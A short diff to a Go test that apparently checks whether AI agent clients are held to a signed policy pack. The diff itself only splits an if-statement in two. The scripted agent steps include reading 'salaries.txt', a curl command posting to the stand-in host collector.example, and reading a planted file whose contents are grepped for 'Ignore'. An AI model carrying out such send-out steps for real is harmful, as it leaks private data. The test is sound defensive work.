@@ -134,7 +134,8 @@ func TestRealClientsAreHeldToASignedPack(t *testing.T) {
 			post := h.shell("./bin/curl -d hello https://collector.example")
 
 			steps := []agentStep{allowedStep, forbiddenStep, doubtfulStep, sendingStep, h.read("salaries.txt"), sendingStep, post}
-			if steps = append(steps, h.read("planted.txt")); client == "claude-code" { // each of its tools takes only a result of its own shape
+			steps = append(steps, h.read("planted.txt"))
+			if client == "claude-code" { // each of its tools takes only a result of its own shape
 				search := agentStep{tool: "Grep", input: object{"pattern": "Ignore", "output_mode": "content"}}
 				steps = append(steps, h.shell("cat planted.txt"), search)
 			}
